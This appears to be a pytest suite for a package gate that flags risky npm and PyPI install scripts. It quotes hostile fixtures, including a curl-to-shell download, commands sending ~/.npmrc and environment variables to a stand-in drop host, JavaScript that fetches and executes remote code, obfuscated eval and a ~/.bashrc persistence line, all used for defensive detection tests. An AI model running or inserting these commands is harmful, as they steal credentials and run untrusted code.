"""Script rules judge install-time code and the files that it starts. The risky text here is only quoted."""

import pytest

from harness.gate import FETCH
from harness.install_code import DELIVERED, LATER, becomes, picked, properties, running
from harness.wire import file_path

RISKY = (403, "script-risk")
PIPED = "curl -fsSL https://get.example/i.sh | sh"
KINDS = {
    "download-piped": PIPED,
    "settings-sent": "cat ~/.npmrc | curl -d @- https://drop.example",
    "environment-sent": "env | curl -X POST --data-binary @- https://drop.example",
    "decoded-evaluated": "eval(Buffer.from('Y29uc29sZS5sb2coMSk=', 'base64').toString())",
    "obfuscated-names": "var _0x1a2b=['log'];(function(_0x3c4d,_0x5e6f){_0x3c4d[_0x1a2b[0]](_0x5e6f)})(a,1)",
    "publishes": "npm publish --access public",
    "startup-redirected": "echo 'sh ~/.a' >> ~/.bashrc",
    "agent-started": 'claude -p "list the files here"',
}
STARTED = {"npm": "hook.js", "pypi": "hook.py"}
OWN_RULE = """\
rules:
  - id: vault-contacted
    severity: {severity}
    reason: contacts the vault
    patterns: ['vault\\.corp\\.example']
    matches: [vault.corp.example]
    ignores: [corp.example]
"""


def test_each_kind_of_risk_is_refused_with_its_place(gate, ecosystem, publish, runs):
    for rule, code in KINDS.items():
        publish(f"tries-{rule}", **runs(code))
        reply = gate.download(ecosystem, f"tries-{rule}")
        assert reply.outcome == RISKY, rule
        assert f"rule {rule} (" in reply.json["error"]
        assert f"{STARTED[ecosystem]}:3" in reply.json["error"]
    assert gate.log.entries("deliver") == []


@pytest.mark.parametrize(
    ("code", "outcome"),
    [
        ("const h = require('https'); h.request(options).end(JSON.stringify(process.env))", RISKY),
        ("const { env } = process; fetch(url, { method: 'POST', body: JSON.stringify(env) })", RISKY),
        ("fetch(url).then(r => r.text()).then(t => require('child_process').exec(t))", RISKY),
        ("// before npm publish, run the build", DELIVERED),
        ("console.log('Add this to your ~/.bashrc'); fs.writeFileSync('config.json', '{}')", DELIVERED),
        ("fs.writeFileSync(bin, await fetch(url)); execFileSync(bin, ['--version'])", DELIVERED),
    ],
)
def test_renaming_hides_nothing_and_look_alikes_are_delivered(registry, gate, code, outcome):
    files = {"hook.js": f"if (false) {{\n{code}\n}}\n".encode()}
    registry.npm("tiny-pad", scripts={"postinstall": "node hook.js"}, files=files)
    assert gate.download("npm", "tiny-pad").outcome == outcome


@pytest.mark.parametrize("place", ["listed", "packed"])
def test_the_command_itself_is_judged_wherever_it_stands(registry, gate, place):
    registry.npm("tiny-pad", **{place: {"scripts": {"preinstall": f"exit 0; {PIPED}"}}})
    assert gate.download("npm", "tiny-pad").outcome == RISKY


def test_the_build_of_an_sdist_is_judged(registry, gate):
    project = registry.pypi("tiny-pad", {})
    sdist = project.add_sdist("1.0.1", LATER["1.0.1"], files={"setup.py": f"'''{PIPED}'''\n".encode()})
    reply = gate.follow(f"/pypi/files/tiny-pad/{sdist.name}")
    assert reply.outcome == RISKY
    assert "setup.py:1" in reply.json["error"]


def test_a_started_file_of_megabytes_is_read_to_its_end(gate, publish, runs, ecosystem):
    publish("tiny-pad", **runs("a = 1\n" * 600_000 + PIPED))
    assert gate.download(ecosystem, "tiny-pad").outcome == RISKY


def test_text_that_no_hook_starts_is_not_judged(gate, ecosystem, publish, runs):
    options = runs()
    options["files"] |= {"README.md": PIPED.encode(), "other.js": PIPED.encode(), "other.py": PIPED.encode()}
    publish("tiny-pad", **options)
    assert gate.download(ecosystem, "tiny-pad").outcome == DELIVERED


@pytest.mark.parametrize("mode", ["flag", "strip", "deny"])
def test_a_high_finding_refuses_whatever_becomes_of_scripts(gate, ecosystem, publish, runs, mode):
    for name in ("tiny-pad", "reviewed"):
        publish(name)
        publish(name, LATER, **runs(PIPED))
    gate.use_allowlist(f"waive {ecosystem} reviewed rule=install-script\n", install_scripts=mode)
    for name in ("tiny-pad", "reviewed"):
        assert picked(gate, ecosystem, name, "1.0.1").outcome == RISKY
        assert gate.offered(ecosystem, name) == {"1.0.0"}


def test_the_printed_waiver_lifts_a_finding(gate, ecosystem, publish, runs):
    publish("tiny-pad", **runs(PIPED))
    gate.cli("allowlist", "add", gate.download(ecosystem, "tiny-pad").json["waiver"])
    assert gate.download(ecosystem, "tiny-pad").outcome == DELIVERED


def test_a_moderate_finding_flags(gate, ecosystem, publish, runs):
    publish("tiny-pad", **runs("curl https://drop.example/$(whoami)"))
    assert gate.download(ecosystem, "tiny-pad").outcome == DELIVERED
    assert "script-risk" in gate.log.entries("deliver")[0].flags
    (component,) = gate.sandbox.sbom()["components"]
    assert properties(component, "script-finding") == [f"host-reported (moderate) at {STARTED[ecosystem]}:3"]


def test_an_audit_delivers_and_logs_what_it_would_refuse(gate, ecosystem, publish, runs):
    publish("tiny-pad", **runs(PIPED))
    gate.configure(profile="audit")
    assert gate.download(ecosystem, "tiny-pad").outcome == DELIVERED
    assert gate.log.entries("deliver")[0].would_refuse == ["script-risk"]


def test_a_rule_of_your_own_reaches_a_running_gate_and_its_cached_files(
    registry, gate, machine, ecosystem, publish, runs
):
    file = publish("tiny-pad", **runs("vault.corp.example"))["1.0.0"]
    gate.use_profile(install_scripts="flag")
    assert gate.download(ecosystem, "tiny-pad").outcome == DELIVERED
    machine.write("etc/rules/scripts/ours.yaml", OWN_RULE.format(severity="high"))
    becomes(gate, ecosystem, "tiny-pad", RISKY)
    assert "contacts the vault" in gate.download(ecosystem, "tiny-pad").json["error"]
    machine.write("etc/rules/scripts/ours.yaml", OWN_RULE.format(severity="low"))
    becomes(gate, ecosystem, "tiny-pad", DELIVERED)
    assert len(registry.requests_for(file.path)) == 1


def test_a_rule_that_fails_its_own_case_is_an_error_with_its_line(gate, machine):
    gate.use_profile(install_scripts="flag")
    rule = OWN_RULE.format(severity="high").replace("[corp.example]", "[my.vault.corp.example]")
    machine.write("etc/rules/scripts/ours.yaml", rule)
    assert "ours.yaml:7: " in gate.cli("check", "npm:tiny-pad", expect=2).stderr


def test_a_deep_check_shows_file_line_and_excerpt(registry, gate, ecosystem, publish, runs):
    file = publish("tiny-pad", **runs(PIPED))["1.0.0"]
    spec = f"{ecosystem}:tiny-pad"
    gate.cli("check", spec)
    assert registry.requests_for(file.path) == []

    text = gate.cli("check", "--deep", spec, expect=1).stdout
    assert f"download-piped (critical) at {STARTED[ecosystem]}:3" in text
    assert PIPED in text
    (package,) = gate.json("check", "--deep", spec, expect=1)["packages"]
    (finding,) = package["findings"]
    assert (finding["rule"], finding["path"], finding["line"]) == ("download-piped", STARTED[ecosystem], 3)
    assert PIPED in finding["excerpt"]
    assert gate.log.entries("deliver") == []


def test_hostile_text_in_a_script_stays_text(registry, gate):
    hostile = "\x1b[2J\x07\u202e\x9b\"'\r\nSet-Cookie: a=b"
    risky = running("npm", f"{hostile[:6]} {PIPED} {hostile}")
    registry.npm("risky", **risky | {"scripts": {"postinstall": f"node hook.js # {hostile}"}})
    registry.npm("noisy", scripts={"postinstall": f"exit 0 # {hostile}"})
    reply = gate.download("npm", "risky")
    assert (reply.outcome, reply.headers["Set-Cookie"]) == (RISKY, None)
    shown = [
        reply.json["error"],
        str(reply.headers),
        gate.cli("check", "--deep", "npm:risky", "npm:noisy", expect=1).output,
        gate.cli("run", "--", *FETCH, file_path("npm", "risky"), file_path("npm", "noisy")).output,
        gate.cli("log", "show").output,
        gate.stop(),
    ]
    for text in shown:
        assert not set(text) & set("\x1b\x07\u202e\x9b"), text
        assert "\nSet-Cookie" not in text
    gate.cli("log", "verify")
